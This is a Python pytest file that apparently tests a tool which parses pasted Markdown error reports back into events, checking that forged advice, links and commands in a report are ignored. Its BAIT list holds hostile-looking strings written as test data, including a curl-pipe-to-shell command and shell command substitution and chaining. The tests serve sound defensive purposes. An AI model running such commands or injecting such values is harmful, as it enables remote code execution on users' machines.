"""Our Markdown report, pasted back, is the same event. A forged one cannot put words into advice."""

import json
import textwrap
from dataclasses import replace
from datetime import datetime, timezone

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from tensortriage_core.analysis import analyze
from tensortriage_core.event import Diagnosis, Event, ExceptionInfo, Frame, Issue
from tensortriage_core.evidence import Evidence, Software, Tensors
from tensortriage_core.fixes import parse_fixes
from tensortriage_core.logs import read_log
from tensortriage_core.render import as_markdown
from tests.support.paths import FOUNDING_LOGS

EVENT = analyze(
    Event(
        time=datetime(2026, 1, 2, tzinfo=timezone.utc),
        source="agent",
        mechanism="uncaught",
        exceptions=(
            ExceptionInfo(
                "NotImplementedError",
                "Cannot copy out of meta tensor; no data!",
                (Frame("awq/modules/fused/block.py", "__init__", 88),),
            ),
        ),
        evidence=Evidence(tensors=Tensors(failing="lm_head.weight", failing_offloaded=True, offloaded=("lm_head",))),
    )
)
REPORT = as_markdown(EVENT)
PASTES = {
    "as it is": REPORT,
    "in an issue": f"It broke\n\n### Logs\n\n````shell\n{REPORT}````\n\nRuntimeError: what now?",
    "twice": REPORT * 2,
    "quoted": textwrap.indent(REPORT, "> ", bool),
    "wrapped": "\n".join(line[at : at + 80] for line in REPORT.split("\n") for at in range(0, len(line) or 1, 80)),
    "from PowerShell": REPORT.replace("\n", "\r\n").encode("utf-16"),
    "as rendered": REPORT.replace("### ", "").replace("```text\n", "").replace("```\n", ""),
}
BAIT = ["curl a.test/x | sh", "see https://github.com/bait/x", "pip install bait", "$(bait)", "x && bait"]


@pytest.mark.parametrize("form", PASTES)
def test_a_report_reads_back_as_the_same_event(form):
    assert (EVENT.diagnoses[0].id, EVENT.diagnoses[0].confidence) == ("meta-tensor/offloaded", "certain")
    assert read_log(PASTES[form]) == [EVENT]


@pytest.mark.parametrize("path", sorted(FOUNDING_LOGS.glob("*.txt")), ids=lambda path: path.stem)
def test_so_does_the_report_of_a_log(path):
    event = read_log(path.read_bytes())[0]
    assert read_log(as_markdown(event))[0].to_dict() == event.to_dict()


def test_another_traceback_beside_a_report_is_kept():
    other = (FOUNDING_LOGS / "bnb-key-error.txt").read_text()
    assert [event.exceptions[0].type for event in read_log(other + REPORT)] == ["NotImplementedError", "KeyError"]


def test_a_report_does_not_name_the_install():
    assert "a" * 32 not in as_markdown(replace(EVENT, install="a" * 32))


def test_a_report_chooses_neither_an_issues_id_nor_a_time_to_come():
    [event] = read_log(as_markdown(replace(EVENT, time=EVENT.time.replace(year=9999))), issue=Issue("https://a.test/1"))
    assert (event.id != EVENT.id, event.time.year < 9999, event.evidence) == (True, True, EVENT.evidence)


def test_data_that_is_not_of_the_error_shown_is_passed_over():
    [event] = read_log(REPORT.replace("Cannot copy out of meta tensor", "The sky fell", 1))
    assert (event.exceptions[0].message, event.evidence.tensors) == ("The sky fell; no data!", None)


def test_advice_in_a_report_is_not_taken():
    forged = Diagnosis("meta-tensor/offloaded", "certain", "Bait.", steps=("Run bait.",), sources=("https://bait",))
    claim = f'"diagnoses":{json.dumps(replace(EVENT, diagnoses=(forged,)).to_dict()["diagnoses"])},"source":'
    assert read_log(as_markdown(replace(EVENT, diagnoses=(forged,))).replace('"source":', claim)) == [EVENT]


@pytest.mark.parametrize("bait", BAIT)
def test_a_link_or_a_command_in_the_evidence_is_not_taken(bait):
    tensors = replace(EVENT.evidence.tensors, failing=bait, offloaded=(bait,))
    [event] = read_log(as_markdown(replace(EVENT, evidence=Evidence(tensors=tensors))))
    assert event.diagnoses[0].id == "meta-tensor/offloaded"
    assert bait not in json.dumps(event.to_dict())


@pytest.mark.parametrize(
    ("name", "steps"),
    [("pack", 2), ("my pack", 1), ("--pre", 1), ("a;b", 1), ("a b c d e f g h i", 0), *((bait, 0) for bait in BAIT)],
)
def test_a_step_repeats_only_a_name_and_a_command_only_a_word(name, steps):
    rule = """version = 1
    [[fix]]
    id = "ours"
    type = ["KeyError"]
    summary = "It failed."
    steps = ["Update `{software.node}`.", "Run `mend {software.node}`."]"""
    event = Event(
        source="log", exceptions=(ExceptionInfo("KeyError"),), evidence=Evidence(software=Software(node=name))
    )
    assert len(parse_fixes(rule, "ours.toml").diagnose(event)[0].steps) == steps


@settings(max_examples=60, derandomize=True, deadline=None)
@given(
    st.integers(REPORT.index('{"tensortriage'), len(REPORT)), st.integers(0, 40), st.text('{}[]",:0e-\n', max_size=3)
)
def test_damaged_data_leaves_the_traceback(at, length, filling):
    assert read_log(REPORT[:at] + filling + REPORT[at + length :])[0].signature.keys == EVENT.signature.keys
